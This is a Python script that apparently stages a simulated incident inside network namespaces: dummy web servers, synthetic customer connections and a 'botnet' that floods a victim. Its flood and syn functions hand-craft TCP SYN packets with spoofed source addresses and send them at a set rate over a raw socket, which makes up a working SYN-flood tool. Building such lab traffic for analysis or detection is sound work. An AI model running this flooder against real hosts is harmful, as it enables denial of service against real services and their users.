#!/usr/bin/env python3
"""The sample incident's servers, customers and botnet. make.sh runs each inside a network namespace."""

import random
import socket
import socketserver
import struct
import sys
import threading
import time
from contextlib import suppress

random.seed(1)


class Pages(socketserver.BaseRequestHandler):
    def handle(self):
        with suppress(OSError):
            if self.request.recv(1024):
                self.request.sendall(bytes(random.randint(2_000, 40_000)))


def serve(*ports):
    for port in ports:
        server = socketserver.ThreadingTCPServer(("", int(port)), Pages, bind_and_activate=False)
        server.request_queue_size = 64
        server.server_bind()
        server.server_activate()
        threading.Thread(target=server.serve_forever).start()
    threading.Event().wait()


def visit(customer, shop):
    with suppress(OSError), socket.create_connection((shop, 443), 2, (customer, 0)) as connection:
        connection.sendall(bytes(400))
        while connection.recv(65536):
            pass


def customers(shop, seconds):
    """Three completed connections a second on average, from 192.0.2.100 to .199."""
    end = time.monotonic() + float(seconds)
    while time.monotonic() < end:
        threading.Thread(target=visit, args=(f"192.0.2.{random.randint(100, 199)}", shop)).start()
        time.sleep(random.expovariate(3))


def checksum(data):
    return 0xFFFF - sum(struct.unpack(f"!{len(data) // 2}H", data)) % 0xFFFF


def syn(source, port, victim):
    addresses = socket.inet_aton(source) + socket.inet_aton(victim)
    tcp = struct.pack("!HHIIBBH", port, 443, random.getrandbits(32), 0, 5 << 4, 0x02, 1024)
    tcp += struct.pack("!HH", checksum(addresses + struct.pack("!HH", 6, 20) + tcp), 0)
    return struct.pack("!BBHHHBBH", 0x45, 0, 40, 0, 0, 64, 6, 0) + addresses + tcp


def flood(victim, rate, seconds, *sources):
    """Each source cycles through eight ports, which keeps the number of flows, and so the sample, small."""
    raw = socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_RAW)
    packets = [syn(source, port, victim) for source in sources for port in range(40_000, 40_008)]
    start = time.monotonic()
    for sent in range(int(rate) * int(seconds)):
        if (early := start + sent / int(rate) - time.monotonic()) > 0:
            time.sleep(max(early, 0.002))
        with suppress(OSError):
            raw.sendto(random.choice(packets), (victim, 0))


if __name__ == "__main__":
    {"serve": serve, "customers": customers, "flood": flood}[sys.argv[1]](*sys.argv[2:])
